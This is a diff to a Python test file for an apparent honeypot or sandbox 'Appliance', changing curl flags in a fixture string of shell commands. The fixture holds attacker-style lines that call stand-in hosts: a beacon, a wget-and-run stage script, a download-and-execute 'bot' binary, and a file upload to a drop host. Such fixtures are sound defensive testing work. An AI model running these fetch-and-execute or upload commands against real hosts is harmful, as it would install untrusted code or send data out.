@@ -8,11 +8,11 @@ import pytest
 
 from appliance import PATIENCE, SOURCES, Appliance
 
-WEB = """curl -sS -d 'id=1&os=linux' https://curl.test/gate
+WEB = """curl -4 --http1.1 -sS -d 'id=1&os=linux' https://curl.test/gate
 wget -qO next.sh https://wget.test/stage/next.sh && sh next.sh && echo script ran
-curl -sSo bot http://192.0.2.7:8081/bins/x86 && chmod +x bot && ./bot && echo program ran
-curl -sS --cacert /etc/ssl/certs/ISRG_Root_X1.pem https://pinned.test/ 2>/dev/null || echo rejected
-head -c 200000 /usr/bin/bash >part; curl -sS -H 'Transfer-Encoding: chunked' -T part http://drop.test/part
+curl -4 --http1.1 -sSo bot http://192.0.2.7:8081/bins/x86 && chmod +x bot && ./bot && echo program ran
+curl -4 --http1.1 -sS --cacert /etc/ssl/certs/ISRG_Root_X1.pem https://pinned.test/ 2>/dev/null || echo rejected
+head -c 200000 /usr/bin/bash >part; curl -4 --http1.1 -sS -H 'Transfer-Encoding: chunked' -T part http://drop.test/part
 ping -qc1 203.0.113.200 >/dev/null && echo pong"""
 
 
